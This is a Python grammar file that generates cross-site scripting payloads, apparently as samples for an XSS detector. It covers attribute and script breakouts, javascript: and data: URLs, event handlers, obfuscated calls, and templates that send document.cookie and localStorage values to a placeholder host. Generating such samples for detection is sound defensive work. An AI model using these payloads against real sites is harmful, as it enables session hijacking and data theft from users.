"""Cross-site scripting: in markup, inside an attribute, inside a script, and as a URL."""

RULES = {
    "xss": """
        «breakout?»«markup»¦«breakout?»«markup»¦«breakout?»«markup»¦«breakout?»«script_tag»
        «in_attribute»¦«in_script»¦«in_script»¦«script_url»¦«bare_script»
        «lead?»«quote»>«defacement»
        «lead?»«mark»«dialog»(«number»)«script_tail?»¦«number?»«dialog»(«number»)¦«obscure»«script_tail?»¦«breakout?»«styled»¦«breakout?»«markup»
    """,
    "quote": "'¦\"",
    "breakout": """
        «lead?»">¦«lead?»'>¦«lead?»"/>¦'">¦-->¦</«tag»>¦"></«tag»>¦</script>¦«word»¦]]>¦>
    """,
    "loud": "h1¦h1¦h2¦marquee¦b¦i¦u¦center¦font size=«number»¦plaintext¦«tag»",
    "defacement": """
        <«loud»>«thing»</«tag»>¦<«loud»>«defacement»¦<«loud»>«thing»
        </«tag»>«defacement»
    """,
    "lead": "«word»¦«number»",
    "tag": """
        a¦audio¦b¦body¦br¦button¦details¦dialog¦div¦embed¦form¦h1¦iframe¦img¦img¦img¦input¦li
        marquee¦math¦object¦p¦select¦source¦span¦style¦svg¦svg¦table¦td¦textarea¦title¦video
        «letters»¦«letter»
    """,
    "event": """
        abort¦animationend¦animationstart¦auxclick¦beforeinput¦beforetoggle¦begin¦blur¦canplay
        change¦click¦click¦contextmenu¦copy¦cut¦dblclick¦drag¦drop¦ended¦error¦error¦error¦focus
        focus¦focusin¦hashchange¦input¦invalid¦keydown¦keypress¦keyup¦load¦load¦load¦loadstart
        message¦mousedown¦mouseenter¦mousemove¦mouseout¦mouseover¦mouseover¦pageshow¦paste¦play
        pointerdown¦pointerenter¦pointerover¦resize¦scroll¦select¦start¦submit¦toggle¦touchstart
        transitionend¦unload¦wheel¦«letters»¦«letters»¦«letters»¦«letters»
    """,
    "gap": "␣¦␣¦␣¦␣¦␣¦/¦↵¦␣/",
    "filler": """
        «gap»src=x¦«gap»src=«number»¦«gap»src="«word»"¦«gap»autofocus¦«gap»open¦«gap»id=«letter»
        «gap»«word»="«word»"¦«gap»href=#¦«gap»tabindex=1¦«gap»style=display:block¦«gap»src
        «gap»«number»='«number»'¦«gap»«letter»="«mark»"¦«gap»contenteditable
    """,
    "handler": """
        on«event»=«js»¦on«event»=«js»¦on«event»="«js»"¦on«event»='«js»'¦on«event» = «js»
        on«event»=«word»
        on«event»=«lead»¦on«event»=«dialog»`«number?»`
    """,
    "markup": """
        <«letter»«filler?»«gap»on«letters»=«lead»«tag_end?»
        <«tag»«filler?»«filler?»«gap»«handler»«filler?»«tag_end»
        <«tag»«filler?»«gap»«handler»«tag_end»¦<«tag»«filler?»«gap»«handler»«tag_end»
        <«tag»«filler?»«gap»«url_attribute»=«script_url»«tag_end»
        <«tag»«filler?»«gap»«url_attribute»="«script_url»"«tag_end»
        «xss_embed»¦<iframe srcdoc="«script_tag»">
        <«tag» style="«word»:expression(«js»)">
    """,
    "clutter": "/*«word?»*/¦+-¦~¦«mark»«mark»¦«clutter»«clutter»¦«word»=«number»;¦↵",
    # Editors embed videos and maps too, so a frame counts only in a form that they never write.
    "xss_embed": """
        «lead?»«quote»><«embedder»«gap»src=«remote»«tag_end»¦<base«gap»href=«remote»«tag_end»
        <«embedder»«gap»src=data:text/html,«script_tag»«tag_end»¦<«embedder»«gap»src=//«host»«tag_end»
        <object«gap»data="data:text/html;base64,«base64»"«tag_end»¦<«embedder» src=«link».html <
        <embed src="«link».swf" allowscriptaccess="always"«tag_end»
    """,
    "embedder": "iframe¦iframe¦embed¦frame",
    "url_attribute": "href¦href¦src¦src¦action¦formaction¦data¦xlink:href¦to¦values",
    "tag_end": ">¦>¦>¦/>¦␣¦//¦>«word»</«tag»>",
    "remote": "«link»¦\"«link».js\"¦//«host»¦'//«host»/«letter».js'¦data:,«js»",
    "script_tag": """
        <script«filler?»>«clutter»«js»«clutter?»</script>
        <script>«js»</script>¦<script>«js»;«js»</script>¦<script>«js»¦<script «word»>«js»</script >
        <script«gap»src=«remote»></script>¦<script type="text/javascript">«js»</script>
        <script>«word»</script>¦<scr<script>ipt>«js»</scr</script>ipt>
    """,
    "in_attribute": """
        «lead?»«quote»«filler?» «live_handler»«attribute_tail?»
        «lead?»«quote»«live_handler»«attribute_tail?»¦«lead» «live_handler»«filler?»
        «lead?»«quote» «url_attribute»=«quote»«script_url»
    """,
    "live_handler": 'on«event»=«js»¦on«event»="«js»¦on«event»=\'«js»¦on«event»="«js»"',
    "attribute_tail": "␣«letter»=«quote»¦//¦␣autofocus=«quote»¦␣«quote»¦␣autofocus",
    "in_script": """
        «lead?»«quote»«closers?»;«js»«script_tail»
        «lead?»«quote»«operator»«js_call»«operator»«quote»¦«lead?»\\«quote»«operator»«js_call»//
        «number»«closers?»;«sink»;//¦${«sink»}¦`;«js»//
        «lead?»«quote»«closers?»«operator»«js_call»«script_tail»¦*/«sink»/*
        {{constructor.constructor(«quote»«js»«quote»)()}}¦{{$on.constructor('«js»')()}}
    """,
    "closers": ")¦}¦})¦]¦))¦)}",
    "operator": "-¦-¦+¦*¦/¦^¦%¦||¦&&¦,¦|¦␣in␣",
    "script_tail": "//¦;//¦;«quote»¦;var «letter»=«quote»¦/*¦;(«quote»¦;",
    "script_url": """
        javascript:«js»¦javascript:«js»¦javascript:«js»//¦java↵script:«js»¦java script:«js»
        javascript://«word»↵«js»¦vbscript:msgbox(«argument»)¦data:text/html;base64,«base64»
        data:text/html,«script_tag»¦javascript:«clutter»«js»¦livescript:«js»
    """,
    "bare_script": "«sink»¦«sink»;¦«theft»",
    "js": "«js_call»¦«js_call»¦«js_call»¦«theft»¦«word»(«argument?»)¦«word».«word»(«argument?»)",
    "js_call": "«sink»¦«sink»¦«sink»¦fetch(«exfiltration»)¦console.log(«argument»)¦print()",
    "dialog": "alert¦alert¦alert¦confirm¦prompt",
    "global": "window¦top¦self¦parent¦this¦globalThis¦frames",
    "sink": """
        «dialog»(«argument»)¦«dialog»(«argument»)¦«dialog»(«argument»)¦«dialog»`«number»`
        («dialog»)(«argument»)¦«global».«dialog»(«argument»)¦«dialog».call(null,«argument»)
        «global»['«dialog»'](«argument»)¦«global»["«letters»"+"«letters»"](«secret»)
        [«number»].«mapper»(«dialog»)¦«dialog»?.(«argument»)¦«runner»(«code»)¦«runner»(«code»)
        Function(«code»)()¦import('//«host»')¦document.write(«argument»)
        []["filter"]["constructor"](«code»)()¦onerror=«dialog»;throw «number»
        «obscure»¦«dialog»`«number?»`¦[«dialog»][0](«argument»)¦eval(«letter»+«letter»)
    """,
    "mapper": "map¦find¦forEach¦some¦filter",
    "runner": "eval¦eval¦setTimeout¦setInterval",
    "code": """
        atob('«base64»')¦name¦location.hash.slice(1)
        String.fromCharCode(«number»,«number»,«number»)¦'«dialog»(«number»)'
        "«letters»"+"«letters»(«number»)"¦unescape("«letters»")
    """,
    "argument": "«number»¦«number»¦'«word»'¦\"«word»\"¦/«word»/¦«secret»¦«secret»¦origin",
    "secret": """
        document.cookie¦document.cookie¦document.domain¦localStorage.«word»¦document['cookie']
    """,
    "exfiltration": """
        '«link»?«letter»='+«secret»¦"//«host»/"+btoa(«secret»)¦`//«host»/${«secret»}`
    """,
    "theft": """
        location=«exfiltration»¦document.location=«exfiltration»¦new Image().src=«exfiltration»
        window.location.href=«exfiltration»¦navigator.sendBeacon('//«host»',«secret»)
        fetch(«exfiltration»)¦$.getScript('//«host»/«letter».js')¦window.open(«exfiltration»)
    """,
    "styled": """
        <«tag» style="«word»:url(«script_url»)">¦<«tag» style="behavior: url(«word».htc);">
        <style>@import«space?»'«script_url»';</style>¦<link rel="«word»" href="«script_url»">
        <meta http-equiv="refresh" content="0;url=«script_url»">¦<link rel=import href=«remote»>
        <«tag» style="-moz-binding:url(«link»)">¦<object type="text/x-scriptlet" data="«link»">
    """,
    "obscure": """
        «global»['«letters»'+'«letters»'](«global»['«letters»'+'«letters»']['«letters»'+'«letter»'])
        «global»[«riddle»+«riddle»](«riddle»)¦[][«riddle»+«riddle»][«riddle»](«argument»)()
        «global»[/«letters»/.source+/«letters»/.source](«number»)¦«global»[«number»..toString(30)](1)
    """,
    "riddle": """
        (![]+[])[+!+[]]¦(!![]+[])[+[]]¦([][[]]+[])[!+[]+!+[]]¦({}+[])[+!![]]¦«riddle»+«riddle»
    """,
}
